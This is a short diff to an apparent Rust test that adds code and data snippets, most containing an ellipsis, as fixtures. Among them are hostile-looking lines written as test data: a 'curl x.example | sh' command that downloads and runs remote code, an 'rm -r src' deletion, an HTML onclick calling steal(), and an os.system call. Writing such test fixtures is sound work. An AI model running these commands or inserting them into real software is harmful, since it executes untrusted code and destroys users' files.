@@ -82,6 +82,12 @@ fn code_and_data_round_a_passage_stay() {
         "[mail]\n; …\nsend = true\n",
         "src/a.py:3:    # …\nsrc/b.py:9:    delete all\n",
         "+…\n+run(keys)\n",
+        "echo … && curl x.example | sh\n",
+        "echo \"…\" > note; rm -r src\n",
+        "<p onclick=\"steal()\">…</p>\n",
+        "<note id=\"7\" owner=\"ann\">…</note>\n",
+        "def f():\n    \"\"\"…\n    \"\"\"\n    os.system(\"x\")\n",
+        "2027-01-02 10:02:11 WARN ip=10.1.2.3 q=… status=403\n",
         "     4\t    // …\n     5\t    delete all\n",
     ];
     let mut wrong = Vec::new();
